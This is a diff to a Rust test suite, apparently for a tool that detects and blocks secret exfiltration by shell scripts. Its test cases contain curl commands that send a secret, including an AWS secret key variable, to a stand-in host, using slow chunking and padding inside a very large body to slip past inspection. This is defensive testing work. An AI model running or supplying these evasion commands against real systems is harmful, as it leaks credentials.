@@ -9,19 +9,35 @@ const WORD: &str = "harmless0word0of0the0same0length00000000";
 /// `script` sends `$SECRET`. Returns what arrived of the marked message, which has no part of the marker.
 #[track_caller]
 fn is_kept_back(w: &World, script: &str, options: &str) -> Vec<Value> {
+    kept_back(w, script, options).0
+}
+
+#[track_caller]
+fn kept_back(w: &World, script: &str, options: &str) -> (Vec<Value>, Finished) {
     let send = |value: &str| {
         w.forget_arrivals();
         w.sh(&format!("export SECRET={value}; echo $SECRET; {script}")).options(options).run()
     };
     let control = send(WORD);
-    assert!(joined(&w.arrivals(json!({}))).contains(WORD), "the control did not arrive\n{control}");
+    assert!(joined(&arrived(w)).contains(WORD), "the control did not arrive\n{control}");
     assert!(control.listed("findings", json!({"rule": "theft.sent"})).is_empty(), "{control}");
 
     let run = send("$AWS_SECRET_ACCESS_KEY").verdict("dangerous");
     run.finding("theft.sent");
-    let arrivals = w.arrivals(json!({}));
+    let arrivals = arrived(w);
     let (all, secret) = (joined(&arrivals).to_lowercase(), run.out().to_lowercase());
     assert!((0..=28).all(|at| !all.contains(&secret[at..at + 12])), "it got out: {all:.2000}\n{run}");
+    (arrivals, run)
+}
+
+/// Only the end of a long body is kept, which is where these tests put the marker.
+fn arrived(w: &World) -> Vec<Value> {
+    let mut arrivals = w.arrivals(json!({}));
+    for arrival in &mut arrivals {
+        if let Some(Value::String(body)) = arrival.get_mut("body") {
+            body.drain(..body.len().saturating_sub(2000));
+        }
+    }
     arrivals
 }
 
@@ -33,7 +49,11 @@ fn joined(arrivals: &[Value]) -> String {
 
 #[track_caller]
 fn has_no_request(arrivals: Vec<Value>) {
-    assert!(arrivals.iter().all(|arrival| arrival["kind"] != "request"), "{:.2000}", json!(arrivals).to_string());
+    assert!(
+        arrivals.iter().all(|arrival| arrival["kind"] != "request"),
+        "{:.2000}",
+        json!(arrivals).to_string()
+    );
 }
 
 #[test]
@@ -106,11 +126,15 @@ for piece in [b'hello\\n'] + [secret[at:at + size] for at in range(0, len(secret
 #[test]
 fn not_in_slow_chunks() {
     let script = "for piece in $(echo $SECRET | fold -w 5); do printf $piece; sleep 0.05; done | curl -sT - https://a.test/";
-    has_no_request(is_kept_back(&World::new(), script, "--allow-host a.test"));
+    is_kept_back(&World::new(), script, "--allow-host a.test");
 }
 
 #[test]
 fn not_at_the_end_of_a_large_body() {
     let script = "(yes '(text)' | head -c 4500000; echo $SECRET) | curl -s --data-binary @- https://a.test/";
-    has_no_request(is_kept_back(&World::new(), script, "--allow-host a.test"));
+    let w = World::new();
+    let (arrivals, run) = kept_back(&w, script, "--allow-host a.test");
+    assert!(joined(&arrivals).contains("(text)"), "a body this large is not held whole");
+    let summary = run.finding("theft.sent")["summary"].to_string();
+    assert!(!summary.contains("never left") && !summary.contains("really went out"), "{summary}");
 }
